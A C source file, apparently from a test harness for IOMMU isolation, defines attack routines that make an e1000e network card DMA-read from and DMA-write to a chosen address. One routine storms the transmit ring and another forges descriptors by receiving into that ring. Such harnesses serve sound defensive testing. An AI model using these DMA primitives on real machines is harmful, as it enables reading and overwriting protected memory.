// SPDX-License-Identifier: BSD-2-Clause
/*
 * Aiming DMA, where the manifest grants the descriptors' addresses. The aim's
 * value is the address to try.
 */
#include <capio/devices/e1000e.h>
#include <unistd.h>

#include "card.h"

#define SEND	     (E1000E_TXD_COMMAND_EOP | E1000E_TXD_COMMAND_RS)
#define FRAME	     256
#define STORM_ROUNDS 40
/* How many the harness's frame holds: see capio/scenarios/iommu.py. */
#define FORGED_DESCRIPTORS 3

static void aim_descriptor(const struct aim *aim, size_t descriptor)
{
	capio_write64(need(aim, "TXD_ADDRESS"), descriptor, aim->value);
	describe_frame(aim, descriptor, FRAME, SEND);
}

ATTACK(send_from_address)
{
	ready();
	aim_descriptor(aim, 0);
	move_tail(aim, 1);
}

/* Each step back hands the card the whole ring again. */
ATTACK(send_from_address_often)
{
	size_t count = tx_descriptors(aim);

	ready();
	for (size_t i = 0; i < count; i++)
		aim_descriptor(aim, i);
	for (size_t round = 1; round <= STORM_ROUNDS; round++)
		move_tail(aim, round * (count - 1) % count);
}

ATTACK(receive_at_address)
{
	const struct capio_slice *status = need(aim, "RXD_STATUS");

	ready();
	capio_write64(need(aim, "RXD_ADDRESS"), 0, aim->value);
	capio_release();
	capio_write32(need(aim, "RDT"), 0, 1);
	while (!(capio_read8(status, 0) & E1000E_RXD_STATUS_DD))
		usleep(1000);
}

/* The address is the transmit ring's, so a frame becomes whole descriptors. */
ATTACK(receive_descriptors)
{
	receive_at_address(aim);
	move_tail(aim, FORGED_DESCRIPTORS);
}
